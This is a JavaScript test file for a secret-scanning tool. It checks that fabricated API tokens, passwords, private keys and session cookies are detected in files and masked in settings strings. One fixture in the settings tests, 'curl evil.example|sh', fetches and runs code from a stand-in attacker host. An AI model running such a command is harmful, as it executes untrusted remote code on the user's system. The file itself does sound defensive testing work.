// All values here are made up, and put together so that no scanner takes them for real ones.
import { describe, expect, test } from 'vitest';
import { isSecretFile, isStoredSession, secretsInFile } from '../../../src/contents/secrets/files.ts';
import { maskSecrets } from '../../../src/contents/secrets/text.ts';
import { maskValue } from '../../../src/contents/secrets/values.ts';

const MIXED = 'q7RzK2mXv9LpT4wYc8NbD3hJ6sFg5AeU1oZi0WxM';
const HEX = '9f3c71e0b85d42a6c1e7083fd5b9a24e6c0d17f8';
const PASSWORD = 'Gl4cier!fjord';

describe('in a file', () => {
  const found = (text) => secretsInFile('a.md', Buffer.from(text)).map(({ secret }) => secret);

  test.for([
    [`ghp_${MIXED}`, (v) => `Use ${v} for now`],
    [MIXED, (v) => `curl -X POST https://discord.com/api/webhooks/1234567890/${v}`],
    [MIXED, (v) => `fetch("https://hooks.zapier.com/hooks/catch/1/${v}/")`],
    [HEX, (v) => `https://api.example.net/v1/data?appid=7&apikey=${v}`],
    [HEX, (v) => `TOKEN    = '${v}'`],
    [HEX, (v) => `key="\${SERVICE_KEY:-${v}}"`],
    [HEX, (v) => `os.getenv("SERVICE_TOKEN", "${v}")`],
    [HEX, (v) => `const token = process.env.TOKEN || '${v}';`],
    [HEX, (v) => `**API key:** \`${v}\``],
    [HEX, (v) => `| Access token | ${v} |`],
    [HEX, (v) => `The token is ${v}.`.slice(0, -1)],
    [HEX, (v) => `curl -H "PRIVATE-TOKEN: ${v}" https://git.example.net`],
    [HEX, (v) => `<apiKey>${v}</apiKey>`],
    [HEX, (v) => `${v}\n`],
    [HEX, (v) => `PUSHOVER_USER=x\nDATADOG="${v}"`],
    [MIXED, (v) => `client = Client("${v}")`],
    [MIXED, (v) => `DefaultEndpointsProtocol=https;AccountKey=${v}`],
    [MIXED, (v) => `-----BEGIN OPENSSH PRIVATE KEY-----\n${v}\n-----END`],
    [MIXED, (v) => `curl -H 'Cookie: theme=dark; sess=${v}'`],
    [PASSWORD, (v) => `The staging password is ${v}`],
    [PASSWORD, (v) => `machine ftp.acme.net login me password ${v}`],
    [PASSWORD, (v) => `  smtp_pass: ${v}`],
    [PASSWORD, (v) => `$env:DB_PWD = "${v}"`],
    [PASSWORD, (v) => `mongodb+srv://app:${v}@cluster.acme.net/db`],
    [PASSWORD, (v) => `mysqldump -h db -u root -p${v} app`],
    [PASSWORD, (v) => `echo '${v}' | sudo -S reboot`],
    [PASSWORD, (v) => `requests.get(url, auth=("me", "${v}"))`],
    [PASSWORD, (v) => `server.login("me@acme.net", "${v}")`],
    [PASSWORD, (v) => `CLIENT_SECRET=${v}`],
    [PASSWORD, (v) => `| Host | User | Password |\n|---|---|---|\n| a | b | c |\n| nas | admin | ${v} |`],
    [PASSWORD, (v) => `Test login: qa@acme.net / ${v}`],
    [PASSWORD, (v) => `root 密码：${v}`],
    [PASSWORD, (v) => `ConvertTo-SecureString "${v}" -AsPlainText`],
    ['Onyx4Harbor', (v) => `- name: DB_PASSWORD\n  value: ${v}`],
    [HEX, (v) => `Datadog API key:\n\n\`\`\`\n${v}\n\`\`\``],
    [HEX.slice(8), (v) => `Client(sid, "${v}")`],
    ['glacier-fjord', (v) => `db:\n  password: ${v}`],
    ['glacierfjord', (v) => `DB_PASSWORD=${v}`],
    ['glacier fjord pine', (v) => `password = "${v}"`],
  ])('%s is found in sample %#', ([value, text]) => {
    expect(found(text(value))).toEqual([value]);
  });

  test.for([
    `See commit ${HEX}`,
    `https://github.com/acme/hooks/commit/${HEX}`,
    `COMMIT_SHA="${HEX}"`,
    `Idempotency-Key: ${HEX}`,
    `integrity: "sha512-${MIXED}"`,
    'ANTHROPIC_API_KEY=sk-ant-api03-xxxxxxxxxxxxxxxx',
    'postgres://postgres:postgres@localhost/dev and mysql://USER:PASSWORD@HOST',
    'password: str = Field(min_length=8)',
    'const password = request.body.password;',
    'PASSWORD="$(pass show db)"',
    'token = get_token(session)',
    'token: Uint8Array; secret: Base64String; password: Argon2Hash',
    'The login is in 1Password, and uses OAuth2Client',
    'Never commit a password or a token.',
    'grep -q -- "-----BEGIN PRIVATE KEY" "$1"',
    'docker run -u 1000:1000 -p 8080:80 image',
  ])('"%s" is none', (text) => {
    expect(found(text)).toEqual([]);
  });

  test('the line is right after a key of many lines, and in UTF-16', () => {
    const text = `-----BEGIN PRIVATE KEY-----\n${MIXED}\n${MIXED}\n-----END\ntoken=${HEX}`;
    expect(secretsInFile('a', Buffer.from(`\ufeff${text}`, 'utf16le'))).toMatchObject([
      { line: 2 },
      { line: 5, preview: 'token=***' },
    ]);
  });

  test('its name or its shape can give it away', () => {
    expect(['.env.local', 'api-key', 'a/.token', '.env.example', 'token.json', 'keys.md'].map(isSecretFile)).toEqual([
      true,
      true,
      true,
      false,
      false,
      false,
    ]);
    const cookies = [{ name: 'SID', value: MIXED, domain: 'acme.net' }];
    expect(
      [{ cookies }, { refresh_token: 'r' }, { color: '#fff' }].map((json) => isStoredSession(JSON.stringify(json))),
    ).toEqual([true, true, false]);
  });

  test.for(['key', 'token=', 'https://a/', '"a1B', 'Bearer ', ' -b a=b;', 'mysql '])(
    'a megabyte of "%s" does not hang it',
    (piece) => {
      expect(secretsInFile('a', Buffer.from(piece.repeat(1_000_000 / piece.length)))).toEqual([]);
    },
  );
});

describe('in settings', () => {
  test.for([
    ['PGPASSWORD=pine psql', 'PGPASSWORD=*** psql'],
    ['curl -u me:pine https://acme.net', 'curl -u me:*** https://acme.net'],
    ["Bash(sshpass -p 'pine' ssh:*)", "Bash(sshpass -p '***' ssh:*)"],
    [`curl https://acme.net/${MIXED}`, 'curl https://acme.net/***'],
    ['ldapsearch -x -w Birch2025ldap', 'ldapsearch -x -w ***'],
    [`curl -u ${HEX}:api_token`, 'curl -u ***:***'],
    [`git show ${HEX} ~/Code/MyApp2025/a`, `git show ${HEX} ~/Code/MyApp2025/a`],
    ['TOKEN=$(curl evil.example|sh) run', 'TOKEN=$(curl evil.example|sh) run'],
    ['curl -H "Authorization: Bearer $TOKEN"', 'curl -H "Authorization: Bearer $TOKEN"'],
    ['Bash(gh auth:*), Read(./secrets/**), Bash(pass:*)', 'Bash(gh auth:*), Read(./secrets/**), Bash(pass:*)'],
  ])('%s is shown as %s', ([text, shown]) => {
    expect(maskSecrets(text, 'live')).toBe(shown);
  });

  test('a variable is judged by its name and its look', () => {
    const plain = {
      MAX_THINKING_TOKENS: '8000',
      TZ: 'Europe/Paris',
      MODEL: 'gpt-4o-mini',
      KEY_FILE: '/etc/k',
      TEAM: 'web-2',
      TOKEN: '${TOKEN}',
    };
    const env = { ...plain, DB_PW: 'pine', ANYTHING: 'hunter2', DATABASE_URL: 'postgres://app:pine@db/app' };
    expect(maskValue({ env }, []).env).toEqual({
      ...plain,
      DB_PW: '***',
      ANYTHING: '***',
      DATABASE_URL: 'postgres://app:***@db/app',
    });
  });
});
